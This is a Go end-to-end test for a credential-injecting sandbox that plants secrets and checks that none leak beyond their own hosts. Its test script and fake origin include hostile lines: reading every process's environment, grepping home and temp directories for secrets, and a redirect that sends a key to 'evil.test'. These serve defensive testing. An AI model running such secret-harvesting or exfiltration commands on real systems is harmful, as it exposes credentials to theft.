//go:build linux

package e2e

import (
	"compress/gzip"
	"crypto/rand"
	"crypto/rsa"
	"crypto/x509"
	"encoding/base64"
	"encoding/hex"
	"encoding/pem"
	"fmt"
	"net/http"
	"net/url"
	"slices"
	"strings"
	"testing"

	"github.com/coder/websocket"

	"github.com/exeat/exeat/internal/lab"
)

// planted is in every secret of the test below, after the name of the one host that may see it.
const planted = "PlantedSecret0123456789"

const plantedPolicy = `version: 1
canaries: [NPM_TOKEN]
services:
  env: {hosts: [env.test], allow: &all [ANY /**], credential: {placeholder: T_env, from: {env: KEY_env}}}
  file: {hosts: [file.test], allow: *all, credential: {placeholder: T_file, from: {file: ../file-key}}}
  kv: {hosts: [kv.test], allow: *all, credential: {placeholder: T_kv, from: {vault: secret/planted, field: kv}}}
  leased: {hosts: [leased.test], allow: *all, credential: {placeholder: T_leased, from: {vault: pki/issue/short, write: {common_name: a.test}, field: serial_number}}}
  socket: {hosts: [socket.test], allow: [WS /**], credential: {placeholder: T_socket, from: {env: KEY_socket}}}
  oauth:
    hosts: [oauth.test]
    allow: *all
    credential: {placeholder: T_oauth, from: {oauth2: {token_url: "https://login.test/token", client_id: c, client_secret: {env: KEY_login}, client_auth: body}}}
  app:
    hosts: [app.test]
    allow: *all
    credential: {placeholder: T_app, from: {github_app: {app_id: 1, key: {file: ../app.pem}, repositories: [a/b], permissions: {contents: read}, api_url: "https://hub.test"}}}
  aws: {hosts: [aws.test], allow: *all, credential: {placeholder: AWS_ACCESS_KEY_ID, from: {env: REAL_SECRET_ACCESS_KEY}, as: sigv4}}
  query: {hosts: [query.test, untrusted.test, "query.test:81", private.test], allow: *all, credential: {placeholder: T_query, from: {env: KEY_query}, as: {query: key}}}
  broken: {hosts: [broken.test], allow: *all, credential: {always: true, from: {vault: secret/planted, field: broken}}}
  late: {hosts: [late.test], allow: *all, credential: {always: true, from: {vault: secret/planted, field: late}}}
  other: {hosts: [other.test], allow: *all}
`

// blab is an origin that gives away whatever it is sent, in every way that it can.
func blab(w http.ResponseWriter, r *http.Request) {
	key := strings.TrimPrefix(r.Header.Get("Authorization"), "Bearer ") + r.URL.Query().Get("key") + r.Header.Get("X-Amz-Security-Token")
	w.Header().Set("X-Echo", key)
	switch path := r.URL.Path; {
	case r.Host == "login.test":
		w.Header().Set("Content-Type", "application/json")
		fmt.Fprintf(w, `{"access_token": "oauth%s", "token_type": "Bearer", "expires_in": 3600}`, planted)
	case r.Host == "hub.test" && r.Method == http.MethodPost:
		w.WriteHeader(http.StatusCreated)
		fmt.Fprintf(w, `{"token": "app%s", "expires_at": "2999-01-01T00:00:00Z", "permissions": {"contents": "read"}, "repository_selection": "selected"}`, planted)
	case r.Host == "hub.test" && r.Method == http.MethodDelete:
		w.WriteHeader(http.StatusNoContent)
	case r.Host == "hub.test":
		fmt.Fprint(w, `{"id": 7}`)
	case r.Host == "socket.test":
		if socket, err := websocket.Accept(w, r, nil); err == nil {
			_ = socket.Write(r.Context(), websocket.MessageText, []byte("frame: "+key))
			_ = socket.CloseNow()
		}
	case path == "/token":
		fmt.Fprintf(w, `{"token": "issued%s"}`, planted)
	case path == "/away":
		http.Redirect(w, r, "https://evil.test/"+key, http.StatusFound)
	case path == "/packed":
		w.Header().Set("Content-Encoding", "gzip")
		packer := gzip.NewWriter(w)
		fmt.Fprint(packer, key)
		_ = packer.Close()
	default:
		w.WriteHeader(http.StatusEarlyHints)
		w.Header().Set(http.TrailerPrefix+"Echo", key)
		for _, c := range fmt.Sprintln(key, url.QueryEscape(key), hex.EncodeToString([]byte(key)), base64.StdEncoding.EncodeToString([]byte(key))) {
			fmt.Fprintf(w, "%c", c)
			w.(http.Flusher).Flush()
		}
		if path == "/cut" {
			fmt.Fprint(w, key[:len(key)-1])
			w.(http.Flusher).Flush()
			panic(http.ErrAbortHandler)
		}
	}
}

func TestAPlantedSecretIsFoundAtItsOriginAndNowhereElse(t *testing.T) {
	for name, fault := range map[string]func(*lab.Vault){
		"down":   func(v *lab.Vault) { v.Stop() },
		"sealed": func(v *lab.Vault) { v.Seal() },
		"slow":   func(v *lab.Vault) { v.Freeze() },
	} {
		t.Run("with Vault "+name, func(t *testing.T) { plantAndSearch(t, fault) })
	}
}

func plantAndSearch(t *testing.T, fault func(*lab.Vault)) {
	l := site.New(t, lab.Ordinary)
	vault := useVault(t, l)
	vault.Post("secret/data/planted", fmt.Sprintf(`{"data": {"kv": "kv%s", "broken": "two\nlines%[1]s", "late": "late%[1]s"}}`, planted))
	appKey, _ := rsa.GenerateKey(rand.Reader, 2048)
	appPEM := string(pem.EncodeToMemory(&pem.Block{Type: "RSA PRIVATE KEY", Bytes: x509.MarshalPKCS1PrivateKey(appKey)}))
	l.Write("../app.pem", appPEM)
	l.Write("../file-key", "file"+planted)
	l.Write("policy.yaml", plantedPolicy)
	l.Env = append(l.Env, "KEY_env=env"+planted, "KEY_query=query"+planted, "KEY_socket=socket"+planted, "KEY_login=login"+planted,
		"REAL_SECRET_ACCESS_KEY=nobody"+planted, "REAL_ACCESS_KEY_ID=ASIAREALREALREALREAL", "REAL_SESSION_TOKEN=aws"+planted)
	l.Handle(http.HandlerFunc(blab))
	has(t, l.Sh(125, "exeat run --policy policy.yaml --read ../app.pem -- true"), "holds a secret")

	p := startPaused(t, l, "--policy policy.yaml --env '*'", `get="curl -sS -v --compressed"
		for path in echo packed away token cut; do
			for host in env file kv leased oauth app; do
				eval token=\$T_$host
				$get -H "Authorization: Bearer $token" https://$host.test/$path https://other.test/
			done
			$get "https://query.test/$path?key=$T_query"
			$get --aws-sigv4 aws:amz:eu:s3 -u "$AWS_ACCESS_KEY_ID:$AWS_SECRET_ACCESS_KEY" https://aws.test/$path
		done
		$get --http1.1 -m 10 -H "Authorization: Bearer $T_socket" -H 'Connection: Upgrade' -H 'Upgrade: websocket' \
			-H 'Sec-WebSocket-Version: 13' -H 'Sec-WebSocket-Key: MDEyMzQ1Njc4OWFiY2RlZg==' https://socket.test/
		for host in untrusted.test query.test:81 private.test; do $get "https://$host/?key=$T_query"; done
		$get https://broken.test/ https://env.test/$NPM_TOKEN "https://env.test/?api_key=mine"`+pause+`
		$get https://late.test/; $get -H "Authorization: Bearer $T_kv" https://kv.test/still
		env; cat /proc/[0-9]*/environ; grep -rsa Planted ~ . .. /tmp /run`)
	fault(vault)
	out := resume(l, p)
	has(t, out, "redirect_denied", "upstream_tls", "upstream_unreachable", "private_address", "credential_unavailable", "secret_in_request", "foreign_credential", "< x-echo: XXXX", "frame: XXXX")

	everywhere := out + l.Sh(0, "exeat task list --json; exeat check policy.yaml; find . "+l.State+" -type f -exec cat {} +")
	lacks(t, everywhere, planted[:12], hex.EncodeToString([]byte(planted[:12])), lab.VaultToken, "ASIAREAL", strings.Split(appPEM, "\n")[2])
	for offset := range 3 {
		lacks(t, everywhere, base64.StdEncoding.EncodeToString([]byte(planted[offset:][:12])))
	}
	// Vault chooses the leased secret, so its origin says what it is.
	requests := l.Seen().Requests
	var leased string
	for _, r := range requests {
		if r.Host == "leased.test" {
			leased = strings.TrimPrefix(r.Header.Get("Authorization"), "Bearer ")
		}
	}
	has(t, leased, ":")
	lacks(t, everywhere, leased)
	var found []string
	for _, r := range requests {
		if strings.Contains(fmt.Sprint(r.Target, r.Header), leased) {
			found = append(found, "leased at "+r.Host)
		}
		for _, name := range []string{"env", "file", "kv", "oauth", "app", "aws", "query", "nobody", "login", "late", "issued", "socket"} {
			if strings.Contains(fmt.Sprint(r.Target, r.Header), name+planted) {
				found = append(found, name+" at "+r.Host)
			}
		}
	}
	// GitHub is shown its own token once more, to revoke it.
	same(t, "the secrets", slices.Compact(slices.Sorted(slices.Values(found))),
		"app at app.test", "app at hub.test", "aws at aws.test", "env at env.test", "file at file.test", "kv at kv.test",
		"leased at leased.test", "oauth at oauth.test", "query at query.test", "socket at socket.test")
}
